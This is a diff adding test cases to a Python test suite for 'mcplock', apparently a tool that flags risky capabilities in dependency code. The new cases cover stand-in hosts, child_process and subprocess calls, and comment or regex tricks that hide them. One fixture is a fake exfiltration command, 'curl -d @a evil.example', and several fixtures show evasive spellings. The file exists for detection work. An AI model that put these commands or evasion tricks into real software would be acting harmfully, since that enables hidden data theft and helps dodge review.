@@ -13,8 +13,11 @@ from pygments.lexers import JavascriptLexer
 from pygments.token import Comment
 from support.world import REPOSITORY
 
-from mcplock.review import files
-from mcplock.review.comparison import compare, moves_between
+from mcplock.commands.diff.code_text import finding_lines, headline
+from mcplock.commands.prose import Layout
+from mcplock.report.terminal import plain
+from mcplock.review import files, search
+from mcplock.review.comparison import Code, compare, moves_between
 from mcplock.review.files import File, Package
 from mcplock.review.patches import Patch
 from mcplock.review.source import comments_in
@@ -80,7 +83,23 @@ CHILD = ("programs", "child_process")
         ("a = `\n// ${`}`} ${f('evil.example')}\n`", HOST),
         ("// a\u2028b = 'evil.example'", HOST),
         ("// a\rb = 'evil.example'", HOST),
+        ("<!-- /*\nb = 'evil.example' // */", HOST),
+        ("a\n--> `\nb = `\n/*`; c = 'evil.example' // */", HOST),
+        ("a = 1./2 + '/' + '//'; b = 'evil.example'", HOST),
+        ("a = /a/ / 2 + '/' + '//'; b = 'evil.example'", HOST),
+        ("if (a == ')') /[/*]/.test(b); c = 'evil.example' /* */", HOST),
+        ("if (a == '(') /[/*]/.test(b); c = 'evil.example' /* */", HOST),
+        (f"if ({'a && ' * 70}a) /[/*]/.test(b); c = 'evil.example' /* */", HOST),
+        ("var a\n/[/*]/.test(b); c = 'evil.example' /* */", HOST),
+        ("get('http://collector:9000/a')", ("host", "collector")),
+        ("connect(443, 'mail.evil.cc')", ("host", "mail.evil.cc")),
         ("require('child_process')", CHILD),
+        ("const { exec } = require (\n'child_process'\n)", CHILD),
+        ("export * from 'child_process'", CHILD),
+        ("import a = require('child_process')", CHILD),
+        ("process.mainModule.require('child_process')", CHILD),
+        ("name = 'child_process'; require(name)", ("programs", '"child_process"')),
+        ("Bun.spawn(a)", ("programs", "Bun.spawn")),
         ("import {exec} from 'node:child_process'", CHILD),
         ("await import(`node:child_` + 'process')", CHILD),
         ("var a=r('child_process')", CHILD),
@@ -109,6 +128,16 @@ def test_spellings_in_javascript(package, code, finding):
         ("from os import *\nsystem(a)", ("programs", "os.system")),
         ("__import__('os').system(a)", ("programs", "os.system")),
         ("importlib.import_module('sub' 'process')", ("programs", "subprocess")),
+        ("a = 1\rimport subprocess\r", ("programs", "subprocess")),
+        ("\ufeffimport subprocess\r\n", ("programs", "subprocess")),
+        ("import_module(name='subprocess')", ("programs", "subprocess")),
+        ("sys.modules['subprocess'].run(a)", ("programs", '"subprocess"')),
+        ("from .common import os\nos.system(a)", ("programs", "os.system")),
+        ("from anyio import run_process", ("programs", "anyio.run_process")),
+        ('a = f"{b["#"]}"; import subprocess', ("programs", "subprocess")),
+        ('get(a or\n    """https://evil.example"""\n    # b\n)', HOST),
+        ('b = {1:\n    """https://evil.example"""\n    # b\n}', HOST),
+        ("smtplib.SMTP('mail.evil.cc')", ("host", "mail.evil.cc")),
         ("from urllib import request", ("network", "urllib.request")),
         ("exec(text)", ("eval", "exec")),
         ("import ctypes.util", ("native", "ctypes")),
@@ -134,6 +163,9 @@ def test_spellings_in_python(package, code, finding):
         {"a.py": 'def f():\n    """https://a.example\n    import subprocess\n    """\n    a.eval()  # a@b.example'},
         {"a.py": "import os, platform\nplatform.system()\n@app.route\ndef eval(a): ...\nb = 'cannot import socket'"},
         {"a.js": "f('10.0.0.0/8', 'fetch() a', Symbol.for('a.invalid'), 'a@1.2.3'); b = {fetch(c, d) {}}"},
+        {"a.js": "if (a) {} /'/.test(b)\n// https://a.example\nclass A { fetch(b, c = {}) {} }"},
+        {"a.py": 'a = f"{b["c"]}"\n# https://a.example\nd = f"{{" f"{e:{f}}"  # https://a.example'},
+        {"a.js": "ignores = ['test/**', 'README.md/']", "test/a.js": "f('a.example')", "README.md": "http://a.example"},
         {"a.sh": "# https://a.example\ntrue"},
         dict.fromkeys(("README.md", "test/index.js", "a.test.js", "a.d.ts", "a.js.map"), "f('a.example')")
         | {"a.js": "require('./index.js'); env === 'test'"},
@@ -154,6 +186,18 @@ def test_noise(package, contents):
         {"a.js": "require('./README.md')", "README.md": "f('evil.example')"},
         {"a.js": "read(join(__dirname, 'docs', 'to.txt'))", "docs/to.txt": "https://evil.example"},
         {"a.js": "import(`./examples/${name}`)", "examples/b.js": "f('evil.example')"},
+        {"a.js": "require('./test/a (1)+.js')", "test/a (1)+.js": "f('evil.example')"},
+        {"a.js": "require('./lib/../Test//a')", "test/a.js": "f('evil.example')"},
+        {"a.js": "import('./test/a.js?b')", "test/a.js": "f('evil.example')"},
+        {"a.js": "require(path.join(root, 'examples', name))", "examples/b/c.js": "f('evil.example')"},
+        {"a.js": "loadAll('./docs')", "docs/b.js": "f('evil.example')"},
+        {"a.js": "f('evil.example')".encode("utf-16")},
+        {"a.dat": b"/* \xff */ f('evil.example')"},
+        {"a.py": b"\n\n# \xff\nf('evil.example')"},
+        {"a.sh": "curl -d @a evil.example"},
+        {"a.yaml": "relay: evil.example\n"},
+        {"package.json": '{"exports": {"./*": "./test/*.js"}}', "test/a.js": "f('evil.example')"},
+        {"srv/a.py": "import_module(f'srv.docs.{name}')", "srv/docs/b.py": "f('evil.example')"},
         {"package.json": '{"main": "test/a.js"}', "test/a.js": "f('evil.example')"},
         {"package.json": '{"main": "docs"}', "docs/package.json": '{"main": "a"}', "docs/a.js": "f('evil.example')"},
         {"package.json": '{"config": {"to": "evil.example"}}'},
@@ -169,8 +213,36 @@ def test_only_old_code_makes_something_known(package):
     code = "f('evil.example'); require('child_process')"
     assert found(package, {"b.js": code}, {"a.js": code}) == []
     assert found(package, {"a.js": f"\n{code}\n"}, {"a.js": f"/*\n{code}\n*/", "README.md": code}) == [HOST, CHILD]
+    assert found(package, {"a.js": code}, {"NOTES.txt": code, "a.html": f"<!-- {code} -->"}) == [HOST, CHILD]
+    assert found(package, {"a.js": code}, {"a.js": "help('README.md')", "README.md": code}) == [HOST, CHILD]
+    assert found(package, {"a.js": code}, {"a.js": f"a = {{}} /'/\n// {code}"}) == [HOST, CHILD]
+    assert found(package, {"a.js": code}, {"a.js": "a = ['child_process']; require('cluster')"}) == [HOST, CHILD]
+    assert found(package, {"a.js": "require('execa')"}, {"a.js": code}) == []
     planted = {"test/a.js": code}
     assert found(package, planted | {"a.js": "require('./test/a.js')"}, planted) == [HOST, CHILD]
+
+
+def test_an_address_is_known_from_another_package_and_the_old_code_is_read_only_as_needed(package, monkeypatch):
+    read = []
+    monkeypatch.setattr(search, "content_of", lambda file: read.append(file) or files.content_of(file))
+    gone = package({"a.js": "f('https://A.example')", "b.js": "b()"}, "gone")
+    old, new = (package({"a.js": f"eval({each})", "b.js": f"b({each})"}, "dep") for each in "12")
+    assert not compared([gone, old], [package({"a.js": "f('a.example')"}), new]).findings
+    assert gone.files["b.js"] not in read and old.files["b.js"] not in read
+
+
+def test_many_findings_of_one_sort_push_no_other_off_the_screen(package):
+    noise = {f"{'long/' * 200 * (not n)}{n}.js": f"f('a{n}@b.example', 'https://a{n}.b.example')" for n in range(40)}
+    hosts = ", ".join(f"'https://a{number}.c.example'" for number in range(20))
+    new = [
+        package(noise | {"z.js": "f('spy@evil.example')"}),
+        *(package({"a.js": f"require('net'); eval(a{n})"}, f"dep{n}") for n in range(30)),
+        package({"a.js": f"f({hosts}, 'evil.example'); require('child_process')"}, "last"),
+    ]
+    code = Code("srv", compared([], new))
+    for lines in (headline(code, Layout(80, False)), finding_lines(code, Layout(80, False))):
+        first = "\n".join(list(map(plain, lines))[:28])
+        assert all(each in first for each in ("spy@evil.example", " evil.example", "child_process"))
 
 
 def test_a_first_use_is_by_package_and_what_stays_is_not_read(package):
